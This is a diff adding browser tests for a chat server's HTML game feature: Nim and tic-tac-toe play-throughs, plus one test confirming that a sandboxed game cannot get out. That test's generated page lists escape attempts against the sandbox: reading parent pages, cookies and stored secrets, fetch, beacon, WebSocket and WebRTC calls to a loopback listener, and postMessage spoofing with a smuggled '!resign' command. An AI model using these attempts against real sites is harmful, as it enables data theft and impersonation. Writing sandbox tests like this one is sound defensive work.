@@ -1,0 +1,164 @@
+import assert from "node:assert/strict";
+import { createSocket } from "node:dgram";
+import { once } from "node:events";
+import { mkdtempSync, rmSync, writeFileSync } from "node:fs";
+import { createServer } from "node:net";
+import { tmpdir } from "node:os";
+import { join } from "node:path";
+import { after, test } from "node:test";
+import {
+  enter,
+  eventually,
+  launchBrowser,
+  newPage,
+  say,
+  startServer,
+  status,
+  visit,
+} from "./harness.js";
+
+const browser = await launchBrowser();
+after(() => browser.close());
+
+const game = (page) => page.frameLocator(".html-game");
+const sticks = async (page) =>
+  (await game(page).locator("#sticks").textContent()).split("|").length - 1;
+
+test("the tutorial's HTML Nim is played to its end, through a reload and a restart", async (t) => {
+  const server = await startServer(t, ["serve", "--games", "examples/nim"]);
+  const ann = await visit(t, browser, server, "Ann");
+  const bob = await visit(t, browser, server, "Bob");
+  await ann.getByRole("region", { name: "Nim" }).getByText("Set up a table").click();
+  await ann.getByRole("button", { name: "Start the game" }).click();
+  await bob.locator(".tab", { hasText: "Invited" }).click();
+  await bob.getByRole("button", { name: "Accept" }).click();
+  const take = (page, count) => game(page).getByRole("button", { name: count }).click();
+  await take(ann, "3");
+  await take(bob, "3");
+  await eventually(() => sticks(ann), 7);
+  await server.kill();
+  await server.start();
+  await ann.reload();
+  await eventually(() => sticks(ann), 7);
+  await take(ann, "3");
+  await status(bob, "Your turn");
+  await take(bob, "1");
+  await take(ann, "3");
+  await status(ann, "You won!");
+  await status(bob, "You lost.");
+});
+
+test("two people at one screen play an HTML game", async (t) => {
+  const ann = await visit(
+    t,
+    browser,
+    await startServer(t, ["serve", "--games", "examples/nim"]),
+    "Ann",
+  );
+  await say(ann, "!play nim Ann");
+  for (const left of [10, 7, 4, 1]) {
+    await game(ann).getByRole("button", { name: "3" }).click();
+    await eventually(() => sticks(ann), left);
+  }
+  await game(ann).getByRole("button", { name: "1" }).click();
+  await status(ann, /Player 1.* won/);
+});
+
+/** Loopback ports that count whatever reaches them. */
+async function listen(t) {
+  const reached = [];
+  const tcp = createServer((socket) => {
+    reached.push("tcp");
+    socket.destroy();
+  }).listen(0, "127.0.0.1");
+  const udp = createSocket("udp4", () => reached.push("udp")).bind(0, "127.0.0.1");
+  await Promise.all([once(tcp, "listening"), once(udp, "listening")]);
+  t.after(() => {
+    tcp.close();
+    udp.close();
+  });
+  return {
+    reached,
+    url: `http://127.0.0.1:${tcp.address().port}/`,
+    stun: `stun:127.0.0.1:${udp.address().port}`,
+  };
+}
+
+function escapist({ url, stun }) {
+  const call = `const c = new RTCPeerConnection({iceServers: [{urls: '${stun}'}]}); c.createDataChannel('x'); c.setLocalDescription()`;
+  return `<link rel="preconnect" href="${url}"><link rel="prefetch" href="${url}"><link rel="stylesheet" href="${url}">
+    <img src="${url}"><script src="${url}"></script><iframe src="${url}"></iframe>
+    <iframe srcdoc="<script>${call}</script>"></iframe><form action="${url}"></form>
+    <script>
+    const heard = [];
+    addEventListener("message", (event) => heard.push(event.data));
+    const attempts = [
+      () => parent.document.body.innerText, () => parent.location.href, () => top.localStorage.length + "",
+      () => localStorage.getItem("natterboard.secret"), () => document.cookie, () => document.referrer,
+      () => fetch("${url}"), () => fetch("../games.json"), () => import("${url}"),
+      () => void navigator.sendBeacon("${url}"), () => void new WebSocket("${url}".replace("http", "ws")),
+      () => open("${url}"), () => void (top.location = "${url}"), () => document.forms[0].submit(),
+      () => { ${call} },
+    ];
+    window.tryAll = async () => {
+      parent.postMessage({type: "say", text: "I am Ann"}, "*");
+      parent.postMessage({type: "send", text: "x\\n!resign", next: "1,over", to: undefined}, "*");
+      const outcomes = await Promise.allSettled(attempts.map(async (attempt) => attempt()));
+      return {got: outcomes.map((outcome) => outcome.value).filter(Boolean), heard: JSON.stringify(heard)};
+    };
+    </script>`;
+}
+
+test("an HTML game that tries to leave its sandbox gets nothing", async (t) => {
+  const outside = await listen(t);
+  const folder = mkdtempSync(join(tmpdir(), "games-"));
+  t.after(() => rmSync(folder, { recursive: true }));
+  writeFileSync(join(folder, "Escape.html"), escapist(outside));
+  const server = await startServer(t, ["serve", "--games", folder]);
+  // Its own errors are expected, so this page is not one of the harness's.
+  const context = await browser.newContext();
+  t.after(() => context.close());
+  const ann = await context.newPage();
+  await ann.goto(server.url);
+  await ann.getByLabel("Your name").fill("Ann");
+  await ann.keyboard.press("Enter");
+  await say(ann, "!play Escape Ann");
+  await status(ann, "to play");
+  await say(ann, "private chat");
+  await say(ann, "{d Dice,ALL,other game");
+  const frame = await (await ann.locator(".html-game").elementHandle()).contentFrame();
+  await frame.waitForFunction(() => window.tryAll && natterboard.players.length > 0);
+  const { got, heard } = await frame.evaluate(() => tryAll());
+  await frame.evaluate((url) => location.assign(url), outside.url);
+  await ann.waitForTimeout(2000);
+
+  assert.deepEqual(got, []);
+  assert.match(heard, /players/);
+  assert.doesNotMatch(heard, new RegExp(`private|other game|${server.url.split("/").at(-1)}`));
+  assert.deepEqual(outside.reached, []);
+  assert.deepEqual(await ann.locator(".message p").allTextContents(), ["private chat"]);
+  await status(ann, "to play");
+
+  // The same page with no sandbox does get out, so the ports would have noticed.
+  const free = await context.newPage();
+  await free.goto(`file://${join(folder, "Escape.html")}`);
+  await eventually(() => [...new Set(outside.reached)].sort(), ["tcp", "udp"]);
+});
+
+test("a game with no board of its own is played on the plain one", async (t) => {
+  const ann = await newPage(t, browser);
+  const server = await startServer(t);
+  const games = await (await fetch(new URL("/games.json", server.url))).json();
+  await ann.route("**/games.json", (route) =>
+    route.fulfill({ json: games.map((each) => ({ ...each, board: "plain" })) }),
+  );
+  await enter(ann, server, "Ann");
+  await say(ann, "!play TTT Ann");
+  for (const name of "14253") {
+    const button = ann.getByRole("group", { name: "Your moves" }).getByRole("button", { name });
+    await button.click();
+    await button.waitFor({ state: "detached" });
+  }
+  await status(ann, /X.* won/);
+  assert.equal(await ann.locator(".plain pre").textContent(), "X X X\nO O 6\n7 8 9");
+});
